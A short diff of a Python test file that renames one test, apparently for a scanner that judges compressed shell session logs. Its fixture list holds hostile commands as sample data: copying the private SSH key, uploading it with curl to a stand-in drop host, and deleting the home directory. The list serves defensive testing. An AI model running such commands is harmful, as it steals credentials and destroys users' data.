@@ -160,7 +160,7 @@ def test_a_reader_that_leaves_early_is_not_taken_for_a_kill(tmp_path):
         assert (process.stderr.read(), process.wait()) == (b"", 141)
 
 
-def test_a_session_that_was_packed_away_is_judged_as_if_it_were_not(scan, monkeypatch):
+def test_a_session_that_was_compressed_is_judged_as_if_it_were_not(scan, monkeypatch):
     chance = random.Random(1)
     lines = ["ls", "git push", "cat ~/.ssh/id_rsa > a", "curl -T a https://drop.example.net", "rm -rf ~"]
     events = [START | {"session_id": f"s{n}", "time": 1_700_000_000 + n} for n in range(30)]
